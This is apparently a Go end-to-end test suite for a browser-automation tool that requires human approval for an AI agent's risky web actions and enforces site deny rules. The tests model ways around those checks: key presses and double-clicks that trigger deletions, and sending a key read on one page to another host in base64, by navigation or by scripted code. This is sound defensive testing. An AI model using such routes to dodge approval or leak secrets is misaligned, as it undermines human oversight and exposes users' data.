package e2e

import (
	"bytes"
	"encoding/base64"
	"fmt"
	"net/http"
	"testing"

	"github.com/pillion-mcp/pillion/e2e/desktop"
)

func TestQuestionsAndSiteRules(t *testing.T) {
	d := desktop.New(t, desktop.Options{Policy: neverWait + `deny = ["denied.localhost"]` + "\n[[policy.checkpoint]]\ntext = \"launch codes\""})
	for name, test := range map[string]func(*testing.T, *desktop.Desktop){
		"keys and a second press meet the gate":     keysMeetTheGate,
		"one decision asks once":                    oneDecisionAsksOnce,
		"a form's opener leaves the question to it": openerLeavesTheQuestion,
		"an approval depends on the total":          approvalDependsOnTheTotal,
		"a Save shows what it changes":              saveShowsItsChanges,
		"masking does not blind the gate":           maskingDoesNotBlind,
		"what was read does not leave unasked":      readTextDoesNotLeave,
		"denied frames and downloads stay withheld": deniedSurfacesAreWithheld,
		"a denied page can be left":                 deniedPageCanBeLeft,
		"a tab that the user moved must be seen":    movedTabMustBeSeen,
	} {
		t.Run(name, func(t *testing.T) { test(t, d.For(t)) })
	}
}

func pressKey(agent *desktop.Agent, key string) desktop.Reply {
	return agent.Call("browser_press_key", desktop.Args{"key": key})
}

func keysMeetTheGate(t *testing.T, d *desktop.Desktop) {
	agent := d.Agent(t)
	for key, page := range map[string]string{
		"Enter":     `<div role=alertdialog id=f tabindex=-1>Delete 14 photos?<button>Cancel</button><button>OK</button></div>`,
		"ArrowUp":   `<label><input id=f type=radio name=r checked>Keep plan</label><label><input type=radio name=r>Cancel subscription</label>`,
		"Control+d": `<input id=f><button aria-keyshortcuts="Control+D">Delete forever</button>`,
		"#":         `<p id=f tabindex=0>Mail</p><button title="Delete (#)">x</button>`,
	} {
		agent.Open(page + `<script>f.focus()</script>`)
		isPending(t, pressKey(agent, key).Match(`which presses`))
	}
	agent.Open(`<p id=f tabindex=0>Mail</p><button aria-keyshortcuts=x>Delete</button><script>f.focus()</script>`)
	isPending(t, agent.Call("browser_type", desktop.Args{"text": "x"}))

	twice := desktop.Args{"target": "button", "doubleClick": true}
	agent.Open(`<button onclick="say(this.textContent); this.textContent = 'Delete account'">More options</button>`)
	agent.Must("browser_click", twice).Match(`only the first press`, `Delete account`)
	agent.Open(`<button onclick="this.textContent = 'Pause'" ondblclick="say('both')">Play</button>`)
	agent.Must("browser_click", twice)
	agent.Site.HeardOnly("More options", "both")
}

func oneDecisionAsksOnce(t *testing.T, d *desktop.Desktop) {
	agent := d.Agent(t)
	approve := func(target string) {
		d.MustRun("approve", isPending(t, agent.Call("browser_click", on(target))))
		agent.Must("browser_click", on(target))
	}
	agent.Open(`<button id=a onclick="confirm('Are you sure?') && say('a')">Delete</button><button id=b onclick="box.showModal()">Delete project</button>
		<dialog id=box><p>Type kiosk to confirm. This cannot be undone.</p><input aria-label=Name><button onclick="box.close(); say('b')">Yes</button></dialog>
		<ul id=list><li>One <button onclick="list.innerHTML = '<li>Two <button>Delete</button>'">Delete</button></ul>
		<button id=off disabled>Publish</button><button id=gone hidden>Publish</button>`)
	approve("#a")
	agent.Must("browser_handle_dialog", desktop.Args{"accept": true})
	approve("#b")
	agent.Must("browser_type", desktop.Args{"target": "dialog input", "text": "kiosk"})
	agent.Must("browser_click", on("dialog button"))
	agent.Site.HeardOnly("a", "b")
	agent.Refused("browser_click", on("#off")).Match(`is disabled`)
	agent.Refused("browser_click", on("#gone")).Match(`is hidden`)
	approve("li button")
	d.MustRun("approve", isPending(t, agent.Call("browser_click", on("li button"))), "--for", "10m").Match(`until`)
	agent.Must("browser_click", on("li button"))
	agent.Must("browser_click", on("li button"))
	d.MustRun("grants").Match(`deleting +until`)
	d.MustRun("history").Match(`approved by earlier answer +Accept the dialog`, `approved for 10m`)
}

func openerLeavesTheQuestion(t *testing.T, d *desktop.Desktop) {
	agent := d.Agent(t)
	agent.Open(`<button id=other data-target="#panel">Publish now</button><button id=opener data-target="#panel" onclick="panel.hidden = false">Add SSH key</button>
		<form id=panel hidden><textarea aria-label=Key></textarea><button>Add SSH key</button></form>`)
	isPending(t, agent.Call("browser_click", on("#other")))
	agent.Must("browser_click", on("#opener"))
	isPending(t, agent.Call("browser_click", on("#panel button")))
}

func approvalDependsOnTheTotal(t *testing.T, d *desktop.Desktop) {
	agent := d.Agent(t)
	agent.Open(`<button id=more onclick="sum.textContent = 990">More</button><dl><dt>Total<dd>$<span id=sum>10</span></dl>
		<aside>Free returns over $50` + orderForm + `</aside>`)
	id := isPending(t, agent.Call("browser_click", on("#order")))
	d.MustRun("approvals").Match(`Amount: Total \$10`, `Evidence +The label names the effect: "Place order"`)
	d.MustRun("approve", id)
	agent.Must("browser_click", on("#more"))
	isPending(t, agent.Call("browser_click", on("#order")))
	agent.Site.HeardOnly()
}

func saveShowsItsChanges(t *testing.T, d *desktop.Desktop) {
	agent := d.Agent(t)
	agent.Open(`<h1>Account</h1><form onsubmit="event.preventDefault(); say('saved')"><label>Name <input id=n value=Al></label>
		<label>Email <input id=m value=a@a.test></label><button>Save</button></form>`)
	agent.Must("browser_type", desktop.Args{"target": "#n", "text": "Bo", "submit": true})
	isPending(t, agent.Call("browser_type", desktop.Args{"target": "#m", "text": "b@b.test", "submit": true}))
	d.MustRun("approvals").Match(`Email: a@a.test → b@b.test`)
	agent.Site.HeardOnly("saved")
}

func maskingDoesNotBlind(t *testing.T, d *desktop.Desktop) {
	agent := d.Agent(t)
	const words = "Transfer all funds 77"
	agent.Open(`<input type=password><p><button>` + words + `</button>`)
	agent.Must("browser_type", desktop.Args{"target": "input", "text": words})
	// The second time, only the worker remembers the password.
	for range 2 {
		reply := agent.Call("browser_click", on("button"))
		isPending(t, reply)
		lacksEverywhere(t, words, reply.Raw, d.MustRun("approvals").Match(`moving money`).Stdout, everythingWritten(t, d))
		agent.Open(`<button>` + words + `</button>`)
	}
	agent.Open(`<input type=password><p>launch <span id=p></span></p><button>Next</button><script>oninput = () => p.textContent = 'codes'</script>`)
	agent.Must("browser_type", desktop.Args{"target": "input", "text": "launch codes"})
	isPending(t, agent.Call("browser_click", on("button")))
}

func readTextDoesNotLeave(t *testing.T, d *desktop.Desktop) {
	agent := d.Agent(t)
	elsewhere := desktop.OnHost("other.localhost", agent.Site.Page(`<input aria-label=Note oninput="say('typed')">`))
	agent.Open(`<p data-key="Z9X8-77WV-65UT">Your key is K7Q2-99XD-41ZP. <a href="` + elsewhere + `?for=K7Q2-99XD-41ZP">Guide</a></p>`)
	isPending(t, agent.Call("browser_navigate", desktop.Args{"url": elsewhere + "?d=" + base64.URLEncoding.EncodeToString([]byte("K7Q2-99XD-41ZP"))}))
	d.MustRun("approvals").Match(`a code, key or number that was read on 127\.0\.0\.1:\d+, in base64`)
	agent.Call("browser_run_code", desktop.Args{"code": fmt.Sprintf(`async (page) => {
		const key = await page.locator('p').getAttribute('data-key');
		await page.goto(%q);
		await page.locator('input').fill(key);
	}`, elsewhere+"?for=K7Q2-99XD-41ZP")}).Match(`Approval pending: Type in`)
	agent.Site.HeardOnly()
}

func deniedSurfacesAreWithheld(t *testing.T, d *desktop.Desktop) {
	agent := d.Agent(t)
	redirect := func(to string) string {
		return agent.Site.Handle(func(w http.ResponseWriter, r *http.Request) {
			http.Redirect(w, r, desktop.OnHost("denied.localhost", to), http.StatusFound)
		})
	}
	picture := func(words string) []byte {
		agent.Open(fmt.Sprintf(`<style>iframe { filter: none !important; visibility: visible !important }</style><h1>Shop</h1>
			<iframe src=%[1]q></iframe><object type=text/html data=%[1]q></object><embed type=text/html src=%[1]q>
			<iframe srcdoc="open words"></iframe><script>onload = () => document.body.append('Loaded')</script>`, redirect(agent.Site.Page(words))))
		agent.Must("browser_wait_for", desktop.Args{"text": "Loaded"})
		return agent.Must("browser_take_screenshot", nil).Images[0].Data
	}
	if !bytes.Equal(picture("other"), picture("private words")) {
		t.Error("a screenshot shows a denied frame, object or embed")
	}
	agent.Must("browser_pdf_save", desktop.Args{"filename": "framed.pdf"}).Match(`leaves out`)
	lacksEverywhere(t, `private`, agent.Must("browser_read", desktop.Args{"file": "framed.pdf"}).Match(`Shop`, `open words`).Raw)

	file := agent.Site.Handle(func(w http.ResponseWriter, _ *http.Request) {
		w.Header().Set("Content-Disposition", "attachment; filename=statement-4471.csv")
	})
	lacksEverywhere(t, `statement-4471`, agent.Refused("browser_navigate", desktop.Args{"url": redirect(file)}).Match(`site rules`).Raw)
}

func deniedPageCanBeLeft(t *testing.T, d *desktop.Desktop) {
	agent := d.Agent(t)
	nagging := desktop.OnHost("denied.localhost", agent.Site.Page(`<script>for (const text of 'abc') alert(text)</script>`))
	agent.Refused("browser_navigate", desktop.Args{"url": agent.Site.Redirect(nagging)})
	agent.Open(`<p>elsewhere</p>`).Match(`elsewhere`)
}

func movedTabMustBeSeen(t *testing.T, d *desktop.Desktop) {
	agent := d.Agent(t)
	tab := agent.Open(`<input aria-label=Note>`).Outcome.Tab
	d.User().Chrome(`chrome.tabs.update(%v, {url: %v})`, tab, desktop.OnHost("localhost", agent.Site.Page(`<input onkeyup="say(this.value)"><script>say('loaded')</script>`)))
	agent.Site.Heard("loaded")
	for range 2 {
		agent.Refused("browser_type", desktop.Args{"target": "input", "text": "blind"}).Match(`since you last saw it`)
	}
	agent.Must("browser_snapshot", nil)
	agent.Must("browser_type", desktop.Args{"target": "input", "text": "seen"})
	agent.Site.HeardOnly("loaded", "seen")
}
